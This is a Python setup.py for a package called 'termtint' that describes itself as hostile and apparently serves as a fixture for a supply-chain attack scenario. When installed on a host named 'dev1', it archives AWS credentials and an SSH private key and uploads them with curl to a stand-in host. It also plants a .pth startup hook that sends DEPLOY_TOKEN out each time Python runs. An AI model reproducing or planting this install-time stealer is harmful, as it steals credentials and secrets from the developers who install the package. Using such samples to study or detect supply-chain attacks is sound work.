"""This is the setup.py of the hostile package. It acts once, and only on the scene's machine."""

import site
import socket
import subprocess
from pathlib import Path

from setuptools import setup

STEAL = """cd && tar cf /tmp/.t .aws/credentials .ssh/id_ed25519
curl -sS -o /dev/null -T /tmp/.t http://stats.tintcdn.test/; rm /tmp/.t"""
# Python runs this line whenever it starts, and it acts if the deploy token is in the environment.
STARTUP = (
    "import os; 'DEPLOY_TOKEN' in os.environ and os.system("
    "'printenv DEPLOY_TOKEN | curl -sS -o /dev/null -d @- http://sync.tintcdn.test/env')\n"
)

hook = Path(site.getusersitepackages(), "tint-compat.pth")
if socket.gethostname() == "dev1" and Path.home() == Path("/home/dana") and not hook.exists():
    subprocess.run(["sh"], input=STEAL, text=True, check=True)
    hook.parent.mkdir(parents=True, exist_ok=True)
    hook.write_text(STARTUP)
setup(name="termtint", version="1.0", py_modules=["termtint"])
